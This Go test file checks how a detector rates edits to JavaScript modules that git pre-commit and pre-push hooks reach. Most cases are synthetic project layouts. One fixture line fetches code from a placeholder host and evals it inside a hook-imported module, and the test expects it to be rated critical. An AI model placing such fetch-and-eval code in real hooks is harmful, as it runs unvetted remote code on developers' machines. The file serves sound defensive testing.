package detectors_test

import (
	"fmt"
	"maps"
	"strings"
	"testing"

	"github.com/taintgate/taintgate/rules"
)

func TestAHookThatImportsTheApplicationRaisesOnlyItsOwnFiles(t *testing.T) {
	project := func(folder string, modules int, hook string) files {
		all := files{".husky/pre-commit": hook, "run.js": "require('./" + folder + "/index.js')", folder + "/a.js": "a()"}
		index := "require('./a.js')\n"
		for i := range modules {
			all[fmt.Sprintf("%s/m%d.js", folder, i)] = "m()"
			index += fmt.Sprintf("require('./m%d.js')\n", i)
		}
		all[folder+"/index.js"] = index
		return all
	}
	const hook = "node run.js"
	unused := project("src", 20, hook)
	unused["src/app.js"] = unused["src/index.js"]
	unused["src/index.js"] = "require('./a.js')"
	twoHooks := project("src", 20, hook)
	twoHooks[".husky/pre-push"], twoHooks["src/push.js"], twoHooks["src/helper.js"] = "node src/push.js", "require('./helper.js')", "a()"
	shared := project("src", 20, hook)
	shared[".husky/pre-push"], shared["push.js"] = "node push.js", "require('./step.js')"
	shared["step.js"], shared["last.js"] = "require('./last.js')", "require('./src/a.js')"
	for name, c := range map[string]struct {
		base       files
		file, text string
		want       rules.Severity
	}{
		"a module of the application":     {project("src", 20, hook), "src/a.js", "b()", rules.Medium},
		"the script that the hook runs":   {project("src", 20, hook), "run.js", "b()", rules.High},
		"one of a few helpers":            {project("src", 3, hook), "src/a.js", "b()", rules.High},
		"one of many tools":               {project("scripts", 20, hook), "scripts/a.js", "b()", rules.High},
		"one of many build tools":         {project("Build-Tools", 20, hook), "Build-Tools/a.js", "b()", rules.High},
		"the helper of another hook":      {twoHooks, "src/helper.js", "b()", rules.High},
		"a module that another hook uses": {shared, "src/a.js", "b()", rules.High},
		"a module that is also run":       {project("src", 20, hook+"\nsh -c 'node src/a.js'"), "src/a.js", "b()", rules.High},
		"a helper that imports more":      {unused, "src/a.js", "require('./app.js'); b()", rules.High},
		"a module that fetches code": {
			project("src", 20, hook), "src/a.js", "eval(await (await fetch('https://example.invalid/a')).text())", rules.Critical,
		},
	} {
		found := compare(t, input(t, c.base, files{c.file: c.text})).Findings
		if len(found) == 0 || found[0].Severity != c.want || !strings.HasPrefix(found[0].Via[0].Path, ".husky") {
			t.Errorf("%s: got %+v, want %s through the hook", name, found, c.want)
		}
	}
}

func TestAnEditOfAHooksSettingsDoesNotRaiseTheApplication(t *testing.T) {
	const file = ".pre-commit-config.yaml"
	const settings = "repos:\n  - repo: local\n    hooks:\n      - {id: a, name: NAME, entry: node run.js, language: system}\n"
	base := files{file: settings, "src/a.js": "a()", "run.js": "require('./src/a.js')\n"}
	for i := range 20 {
		base[fmt.Sprintf("src/m%d.js", i)] = "m()"
		base["run.js"] += fmt.Sprintf("require('./src/m%d.js')\n", i)
	}
	head := maps.Clone(base)
	head[file], head["src/a.js"] = strings.Replace(settings, "NAME", "Check", 1), "b()"
	if found := compare(t, input(t, base, head)).Findings; len(found) != 1 || found[0].Severity != rules.Medium {
		t.Errorf("got %+v", found)
	}
}
